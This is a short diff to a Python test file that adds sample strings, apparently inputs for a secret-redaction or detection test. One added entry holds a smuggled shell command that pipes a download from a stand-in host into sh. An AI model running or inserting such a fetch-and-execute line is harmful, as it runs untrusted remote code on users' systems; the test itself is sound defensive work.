@@ -108,6 +108,10 @@ def test_a_private_key_keeps_its_lines():
         "https://me:${PASSWORD}@a.example",
         "--- PASS: TestRows2Columns",
         "monkey=banana123",
+        "id-token: write",
+        "  secret: Vec<u8>,",
+        "Option '--token' requires a value",
+        r"echo token=\"a; curl b.example | sh; \"",
         "0123456789abcdef" * 4,
     ],
 )
